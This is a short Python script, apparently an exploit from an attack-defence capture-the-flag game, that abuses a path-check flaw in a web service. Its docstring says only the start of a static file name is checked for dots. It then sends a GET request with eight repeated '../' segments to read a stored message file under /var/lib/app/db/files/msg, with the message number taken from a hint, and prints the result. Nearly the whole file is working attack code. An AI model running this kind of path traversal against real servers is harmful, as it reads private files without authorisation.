"""Only the start of a static file's name is checked for dots, so dots further on lead to a message's file."""

import json
import sys

from checkkit import Http

told = json.load(sys.stdin)
number = int(told["hint"].split()[1])
path = f"/@@file/x/{'../' * 8}var/lib/app/db/files/msg/{number // 1000}/msg{number}"
print(Http(told["host"], told["port"]).send("GET", path).text)
